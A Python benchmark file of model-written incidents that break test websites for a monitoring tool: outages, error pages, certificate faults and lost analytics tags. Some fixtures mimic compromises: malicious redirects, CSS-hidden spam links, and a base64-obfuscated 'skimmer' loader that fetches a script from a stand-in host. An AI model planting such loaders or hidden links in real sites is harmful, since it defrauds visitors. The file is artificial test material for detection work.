"""The incidents that were known while the rules were written. They are model-written, after how sites really break."""

import base64
import hashlib
import random

from benchmarks.findings.front import page, script
from benchmarks.findings.incident import incident
from benchmarks.findings.sites import COOKIEBOT, Bakery, Blog, Wiki
from benchmarks.harness import debian_package
from tests.sites.server import Reply


@incident("down", Blog, "Status 500[\\s\\S]*database connection", days=2)
def database_password_changed(site):
    site.edit("wp-config.php", "'DB_PASSWORD', ''", "'DB_PASSWORD', 'the-old-one'")


@incident("down", Blog, "Status 503", browser=True)
def update_stuck_in_maintenance(site):
    site.write(".maintenance", "<?php $upgrading = time();")


@incident("down", Bakery, "Status 502")
def application_server_stopped(site):
    site.on_repair(site.application.restart)
    site.application.stop()


@incident("down", Bakery, "Status 500[\\s\\S]*no such table", browser=True)
def django_debug_page_for_an_empty_database(site):
    site.deploy("mysite/settings/local.py", 'DEBUG = True\nDATABASES["default"]["NAME"] = ":memory:"')


@incident("down", Wiki, "certificate has expired")
def certificate_expired(site):
    site.use_certificate(days_left=-4)


@incident("error-page", Blog, "Status 200[\\s\\S]*database connection", browser=True, days=2)
def database_error_with_status_200(site):
    """A blank line before the settings sends the headers, so WordPress can no longer set the status."""
    site.edit("wp-config.php", "<?php", "\n<?php")
    site.edit("wp-config.php", "'DB_PASSWORD', ''", "'DB_PASSWORD', 'the-old-one'")


@incident("error-page", Blog, "Status 200[\\s\\S]*Wartungsarbeiten")
def maintenance_plugin_in_german(site):
    notice = "<h1>Wartungsarbeiten</h1><p>Wir sind in Kürze wieder für Sie da.</p>"
    site.plugin(f"add_action('template_redirect', fn() => wp_die('{notice}', 'Wartung', ['response' => 200]));")


@incident("error-page", Blog, "Status 200[\\s\\S]*Length: 0", browser=True)
def theme_template_emptied(site):
    site.write(f"{site.THEME}/index.php", "")


@incident("error-page", Bakery, "Welcome to nginx")
def nginx_default_page(site):
    site.serve(site.host, page((debian_package("nginx-common") / "usr/share/nginx/html/index.html").read_bytes()))


@incident("error-page", Wiki, "Index of /")
def directory_listing(site):
    links = "".join(f'<a href="{file.name}">{file.name}</a>\n' for file in sorted(site.files.iterdir()))
    site.serve(site.host, page(f"<title>Index of /</title><h1>Index of /</h1><hr><pre>{links}</pre><hr>"))


@incident("error-page", Wiki, "Status 200[\\s\\S]*DokuWiki Setup Error")
def data_folder_missing(site):
    site.configure("$conf['savedir'] = '/mnt/wiki-data';")


@incident("error-page", Bakery, "メンテナンス", browser=True)
def maintenance_page_in_japanese(site):
    notice = "<h1>ただいまメンテナンス中です</h1><p>ご不便をおかけして申し訳ございません。</p>"
    site.write(site.HOME_PAGE, f'<!doctype html><html lang="ja"><title>お知らせ</title>{notice}</html>')


@incident("leaked-error", Blog, "Warning(</b>)?: +Undefined variable \\$subtitle", browser=True)
def php_warning_in_the_theme(site):
    site.configure("define('WP_DEBUG', true); define('WP_DEBUG_DISPLAY', null); ini_set('display_errors', 1);")
    site.plugin("add_action('wp_body_open', function () { echo $subtitle; });")


@incident("leaked-error", Blog, "WordPress database error")
def failed_query_printed(site):
    query = "global $wpdb; $wpdb->show_errors(); $wpdb->get_results('SELECT * FROM wp_popular_posts');"
    site.plugin(f"add_action('get_footer', function () {{ {query} }});")


@incident("leaked-error", Wiki, "Deprecated(</b>)?: +strlen", days=2)
def deprecation_after_a_php_upgrade(site):
    site.add_to_footer("<?php ini_set('display_errors', 1); error_reporting(E_ALL); echo strlen(null); ?>")


@incident("leaked-error", Bakery, "Traceback \\(most recent call last\\)")
def python_traceback_in_a_widget(site):
    widget = """
def context_with_offers(self, request):
    import traceback
    try:
        offers = {}["offers"]
    except KeyError:
        offers = traceback.format_exc()
    return {**Page.get_context(self, request), "offers": offers}
HomePage.get_context = context_with_offers"""
    site.add_to_footer("<div>{{ offers }}</div>")
    site.deploy("home/models.py", widget)


@incident("redirects-away", Blog, "Location: https://prizes.test")
def redirect_by_malware(site):
    site.serve("prizes.test", page("<title>You have won</title><h1>Claim your prize</h1>" + "<p>Act now.</p>" * 40))
    site.plugin("add_action('template_redirect', function () { wp_redirect('https://prizes.test/'); exit; });")


@incident("redirects-away", Blog, "Location: .*wp-login.php", browser=True)
def members_only_left_on(site):
    site.plugin("add_action('template_redirect', fn() => is_user_logged_in() || auth_redirect());")


@incident("redirects-away", Wiki, "location.replace", browser=True)
def redirect_by_injected_script(site):
    site.serve("dating.test", page("<title>Meet people</title><h1>Meet people</h1>" + "<p>Join today.</p>" * 40))
    site.add_to_footer("<script>location.replace('https://dating.test/')</script>")


@incident("not-indexable", Blog, "<meta name=.robots. content=.noindex", days=2)
def search_engines_discouraged(site):
    site.set_option("blog_public", 0)


@incident("not-indexable", Bakery, "X-Robots-Tag: noindex")
def staging_header_deployed(site):
    site.add_header("X-Robots-Tag", "noindex, nofollow")


@incident("not-indexable", Wiki, "Disallow: /\\n", path="/robots.txt", browser=True)
def robots_txt_disallows_all(site):
    site.write("robots.txt", "User-agent: *\nDisallow: /\n")


@incident("not-indexable", Bakery, "canonical.*bakery-staging.test")
def canonical_url_of_staging(site):
    site.add_to_head('<link rel="canonical" href="https://bakery-staging.test/">')


@incident("not-indexable", Wiki, "noindex")
def index_delay_set_too_long(site):
    site.configure("$conf['indexdelay'] = 60 * 60 * 24 * 365;")


@incident("failed-resource", Bakery, "Status 404", path="/static/css/mysite.css", browser=True, days=2)
def style_sheet_deleted(site):
    site.delete(f"{site.STATIC}/css/mysite.css")


@incident("failed-resource", Blog, "Content-Type: text/html", path=f"/{Blog.THEME}/style.css", browser=True)
def style_sheet_answered_with_a_page(site):
    site.serve_path(f"/{site.THEME}/style.css", page("<!doctype html><title>A test site</title><p>Nothing here"))


@incident("failed-resource", Wiki, "Status 500", path="/lib/exe/js.php", browser=True)
def script_bundler_crashes(site):
    site.edit("lib/exe/js.php", "<?php", "<?php require 'minifier.php';")


@incident("failed-resource", Bakery, "integrity=", browser=True)
def integrity_hash_outdated(site):
    digest = base64.b64encode(hashlib.sha384(b"the release before").digest()).decode()
    site.write(f"{site.STATIC}/js/orders.js", "window.orders = [];")
    site.add_to_head(f'<script src="/static/js/orders.js" integrity="sha384-{digest}"></script>')


@incident("failed-resource", Bakery, "Status 404", path="/static/images/logo.svg", browser=True)
def logo_deleted(site):
    site.delete(f"{site.STATIC}/images/logo.svg")


@incident("failed-resource", Blog, "src=.http://blog.test", browser=True)
def script_over_plain_http(site):
    site.print_at("wp_footer", '<script src="http://blog.test/wp-includes/js/hoverintent-js.min.js"></script>')


@incident("script-error", Blog, "jQuery\\(function", browser=True)
def jquery_is_not_loaded(site):
    site.print_at("wp_footer", "<script>jQuery(function ($) { $('.slider').show(); });</script>")


@incident("script-error", Bakery, "#basket", path="/static/js/mysite.js", browser=True, days=2)
def script_expects_a_removed_element(site):
    site.append(f"{site.STATIC}/js/mysite.js", 'document.querySelector("#basket").addEventListener("click", () => {});')


@incident("script-error", Wiki, "reply.json", browser=True)
def rejection_is_not_handled(site):
    site.add_to_footer("<script>fetch('/doku.php?id=start').then(reply => reply.json());</script>")


@incident("certificate", Blog, "Days left: 2\\.0", days=2)
def renewal_failed_two_days_left(site):
    site.use_certificate(lifetime=90, days_left=2)


@incident("certificate", Bakery, "Days left: 12\\.0", browser=True)
def yearly_certificate_twelve_days_left(site):
    site.use_certificate(lifetime=365, days_left=12)


@incident("certificate", Wiki, "unable to get local issuer", browser=True)
def intermediate_left_out(site):
    site.use_certificate(intermediate=False)


@incident("new-script-host", Blog, "cdn-stats.test", browser=True, days=2)
def script_tag_injected(site):
    site.serve("cdn-stats.test", script("window.counted = true;"))
    site.print_at("wp_footer", '<script src="https://cdn-stats.test/count.js"></script>')


@incident("new-script-host", Bakery, "atob", path="/static/js/mysite.js", browser=True)
def skimmer_loaded_by_own_script(site):
    site.serve("card-check.test", script("window.checked = true;"))
    address = base64.b64encode(b"https://card-check.test/c.js").decode()
    loader = f'document.head.append(Object.assign(document.createElement("script"), {{src: atob("{address}")}}));'
    site.append(f"{site.STATIC}/js/mysite.js", loader)


def spam_links(*names):
    return " ".join(f'<a href="https://{name}.test/">{name.replace("-", " ")}</a>' for name in names)


@incident("hidden-links", Blog, "cheap-pills", browser=True)
def links_under_display_none(site):
    site.print_at("wp_footer", f'<div style="display:none">{spam_links("cheap-pills", "best-casino", "loans")}</div>')


@incident("hidden-links", Wiki, "replica-watches", browser=True)
def links_moved_off_the_screen(site):
    site.add_to_footer(f'<div style="position:absolute;left:-9999px">{spam_links("replica-watches", "essays")}</div>')


@incident("hidden-links", Bakery, "fast-credit", browser=True, days=2)
def links_with_letters_of_no_size(site):
    site.add_to_footer(f'<p style="font-size:0">{spam_links("fast-credit")}</p>')


@incident("tag-gone", Blog, loses="gtag/js", browser=True, days=2)
def analytics_plugin_removed(site):
    site.delete("wp-content/mu-plugins/analytics.php")


@incident("tag-gone", Bakery, loses="cookiebot", browser=True)
def consent_tool_lost_in_a_redesign(site):
    site.edit(site.HOME_PAGE, COOKIEBOT, "")


@incident("tag-gone", Wiki, loses="plausible", browser=True)
def analytics_lost_in_an_upgrade(site):
    site.delete("conf/meta.html")


@incident("budget", Bakery, "hero.bmp", browser=True, options=("--budget", "weight=1.5MB"))
def huge_image_uploaded(site):
    header = b"BM" + b"".join(number.to_bytes(4, "little") for number in (3_000_026, 0, 26, 12))
    header += b"".join(number.to_bytes(2, "little") for number in (1000, 1000, 1, 24))
    site.write(f"{site.STATIC}/images/hero.bmp", header + random.Random(0).randbytes(3_000_000))
    site.add_to_footer('<img src="/static/images/hero.bmp" alt="Loaves" width="300">')


@incident("budget", Wiki, "map-data", browser=True, options=("--budget", "weight=1.5MB"))
def heavy_script_added(site):
    data = base64.b64encode(random.Random(0).randbytes(2_000_000)).decode()
    site.serve_path("/map-data.js", Reply(f'window.map = "{data}";'))
    site.add_to_footer('<script src="/map-data.js"></script>')


@incident("missing-text", Blog, loses="Saving seed", options=("--expect", "Saving seed"))
def expected_post_unpublished(site):
    change = "$wpdb->update('wp_posts', ['post_status' => '{}'], ['post_title' => 'Saving seed']);"
    site.application.run(change.format("draft"))
    site.on_repair(site.application.run, change.format("publish"))


@incident("missing-text", Wiki, loses="The compost heap", options=("--expect", "The compost heap"), days=2)
def expected_section_renamed(site):
    site.edit(site.START_PAGE, "The compost heap", "Untitled")
